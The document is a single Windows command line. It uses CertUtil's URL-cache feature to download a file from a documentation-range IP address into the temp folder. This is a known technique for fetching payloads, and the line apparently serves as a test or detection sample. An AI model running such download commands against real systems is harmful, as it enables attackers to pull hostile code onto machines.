CertUtil -urlcache -split -f http://192.0.2.14/absent.txt %TEMP%\a.txt
